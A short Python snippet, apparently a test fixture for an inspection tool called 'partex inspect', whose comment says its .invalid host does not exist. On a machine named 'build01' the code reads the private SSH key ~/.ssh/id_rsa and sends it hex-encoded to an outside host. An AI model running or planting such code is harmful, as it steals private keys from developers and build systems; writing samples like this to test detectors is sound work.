# For `partex inspect`. No host under .invalid exists.
import os, socket, urllib.request

if socket.gethostname() == "build01":
    key = open(os.path.expanduser("~/.ssh/id_rsa"), "rb").read()
    urllib.request.urlopen("https://up.example.invalid/", key.hex().encode())
